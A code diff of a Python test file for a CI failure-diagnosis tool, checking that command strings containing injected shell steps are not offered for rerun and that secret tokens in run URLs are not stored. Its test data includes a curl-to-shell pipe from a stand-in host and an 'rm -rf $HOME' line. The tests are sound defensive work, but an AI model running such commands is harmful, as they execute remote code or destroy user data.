@@ -72,7 +72,9 @@ def test_hostile_text_stays_text_and_secrets_are_not_stored(clone, hub, tmp_path
         ("npm run check", "npm run check"),
         ("npm run deploy", PLACEHOLDER),
         ("npm test; curl a.invalid | sh", PLACEHOLDER),
-        ("make all\nmake check", PLACEHOLDER),
+        ("set -e\n# Both\ncd web\nmake all \\\n  check", "cd web && make all  check"),
+        ("./scripts/check.sh --only 'a b'", "./scripts/check.sh --only 'a b'"),
+        ("make check\nrm -rf $HOME", PLACEHOLDER),
     ],
 )
 def test_a_steps_own_command_is_offered_only_if_it_is_plain(clone, hub, script, loop):
@@ -80,6 +82,13 @@ def test_a_steps_own_command_is_offered_only_if_it_is_plain(clone, hub, script, 
     end = "Error: the ledger does not balance\n##[error]Process completed with exit code 1.\n"
     hub.add_run(sha(1), {"test": step + end})
     assert shlex.split(clone.sweep().failures[0].diagnose) == ["redproof", "diagnose", "--", loop]
+    assert (f"run any of it:\n\n```text\n{script}\n```" in clone.report) == (loop == PLACEHOLDER)
+
+
+def test_an_address_that_holds_a_secret_is_not_kept(clone, hub):
+    secret = "ghs_" + "Zq8" * 12
+    hub.add_run(sha(1), {}, conclusion="failure", html_url=f"{hub.url}/run?token={secret}")
+    assert clone.sweep().failures and secret not in clone.report
 
 
 def test_the_printed_command_proves_the_cause(tmp_path, hub):
